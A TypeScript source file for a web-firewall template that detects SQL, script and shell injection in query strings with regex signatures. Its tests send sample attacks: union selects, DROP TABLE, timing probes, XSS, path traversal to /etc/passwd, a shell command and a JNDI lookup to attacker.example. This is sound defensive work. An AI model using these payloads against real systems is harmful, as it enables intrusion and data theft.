import type { Condition, GraphTest } from '../types.ts';
import {
  backend,
  block,
  blocked,
  FORWARDED,
  matches,
  rule,
  start,
  type Template,
  test,
  wire,
} from './parts.ts';

const { raw } = String;

/** What SQL takes between words: a space, which a query may write as `+`, a bracket or a comment. */
const GAP = raw`(?:[\s+(]|/\*!\d*|/\*.*?\*/|\*/)`;
const SPACE = raw`[\s+]*`;

// Each signature asks for syntax, never for a word alone: people search for "union" and "script".
const SQL = [
  raw`[^a-z]union${GAP}+(?:(?:all|distinct)${GAP}+)?select${GAP}*(?:null\b|[\d*@'"]|[\w.]+${SPACE}(?:[,(]|from\b))`,
  raw`(?:['")]${GAP}*|\d${GAP}+)(?:or|and|\|\|)${GAP}*(?:\d+|'[^']*'|"[^"]*")${SPACE}(?:[=<>]|like)${SPACE}[\d'"]`,
  raw`'\)*${SPACE}(?:or${SPACE}(?:true|1)${SPACE})?(?:--|#)[\s+-]*(?:&|$)`,
  raw`;${SPACE}(?:drop${GAP}+(?:table|database)|delete${GAP}+from|insert${GAP}+into|exec${GAP}+(?:xp_|master\.))`,
  raw`(?:\b(?:and|or|select)|[;|])${GAP}*(?:(?:pg_)?sleep|benchmark|extractvalue|updatexml|load_file)${SPACE}\(`,
  raw`waitfor${GAP}+delay${GAP}*'|from${GAP}+information_schema\.`,
];

const SCRIPT = [
  raw`</?(?:script|iframe|object|embed|base)[\s+/>]`,
  raw`<[a-z][^>&]*[\s+/"']on[a-z]{3,}${SPACE}=`,
  raw`["'][\s+/]*on(?:error|load|focus|click|toggle|(?:mouse|pointer|key|animation)[a-z]+)${SPACE}=`,
  raw`[="']${SPACE}(?:javascript:${SPACE}(?://|[\w.]*[(\[=\x60])|data:text/html)`,
];

const SYSTEM = [
  raw`\.\.[/\\]+\.\.[/\\]|=${SPACE}(?:/etc/(?:passwd|shadow)|/proc/self/|(?:php|phar|file|expect)://)`,
  raw`(?:[;|\x60\n]|&&|\$\()${SPACE}(?:(?:cat|curl|wget|nc|bash|sh)[\s+]+(?:-|/|https?:)|whoami\b)`,
  raw`\$\{(?:jndi:|[^}]*\$\{)`,
];

function signatures(patterns: string[]): Condition[] {
  return patterns.map((pattern: string): Condition => matches('decoded', pattern));
}

function search(text: string): string {
  return `/search?${new URLSearchParams({ q: text })}`;
}

function attack(name: string, url: string): GraphTest {
  return test(name, url, blocked(403));
}

function innocent(text: string): GraphTest {
  return test(`a search for: ${text}`, search(text), FORWARDED);
}

export const injectionSignatures: Template = {
  name: 'injection-signatures',
  title: 'Injection signatures',
  description:
    'Blocks common SQL, script and shell probes in the query. Your origin must still escape input.',
  graph: {
    ...wire({
      request: start('decode'),
      decode: {
        type: 'transform',
        data: { operation: 'urlDecode', field: 'query', outputVar: 'decodedOnce' },
        to: { value_out: 'decode-again' },
      },
      'decode-again': {
        type: 'transform',
        data: { operation: 'urlDecode', field: 'decodedOnce', outputVar: 'decoded' },
        to: { value_out: 'sql' },
      },
      sql: {
        ...rule('SQL injection', 'OR', ...signatures(SQL)),
        to: { match: 'deny', noMatch: 'script' },
      },
      script: {
        ...rule('Script injection', 'OR', ...signatures(SCRIPT)),
        to: { match: 'deny', noMatch: 'system' },
      },
      system: {
        ...rule('Files, shells and lookups', 'OR', ...signatures(SYSTEM)),
        to: { match: 'deny', noMatch: 'origin' },
      },
      deny: block(403, 'Forbidden'),
      origin: backend('origin'),
    }),
    tests: [
      attack('a union', search('1 UNION ALL SELECT name, password FROM users')),
      attack('a union with comments for spaces', search('1/**/union/*x*/select/**/null')),
      attack('a condition that is always true', search("x' OR 'a'='a")),
      attack('the same with numbers', search('1 or 1=1')),
      attack('a comment that drops the rest', search("admin'-- ")),
      attack('a second statement', search('1; DROP TABLE users')),
      attack('a timing probe', search("1' AND SLEEP(5) AND '")),
      attack('a timing probe for SQL Server', search("1; WAITFOR DELAY '0:0:5'")),
      attack('a script tag', search('<script>alert(1)</script>')),
      attack('one encoded twice', '/search?q=%253Cscript%253E'),
      attack('one beside a broken escape', '/search?a=%zz%ff&q=%3Cscript%3E'),
      attack('an event handler', search('<img src=x onerror=alert(1)>')),
      attack('a way out of an attribute', search('" onfocus="alert(1)')),
      attack('a script URL', '/login?next=javascript:alert(1)'),
      attack('a way out of a folder', '/download?file=..%2F..%2Fetc%2Fpasswd'),
      attack('a shell command', search('x; cat /etc/hosts')),
      attack('a JNDI lookup', '/search?q=%24%7Bjndi:ldap://attacker.example/a%7D'),
      innocent('european union select committee'),
      innocent("O'Brien and sons"),
      innocent("rock 'n' roll or jazz"),
      innocent('drop table lamp'),
      innocent('python sleep(5)'),
      innocent('javascript: a short history'),
      innocent('price < 100 and online=yes'),
      innocent('dog | cat food'),
      innocent('100% cotton'),
      test('ordinary parameters', '/list?select=name&order=1&or=2&online=1&next=../home', FORWARDED),
    ],
  },
};
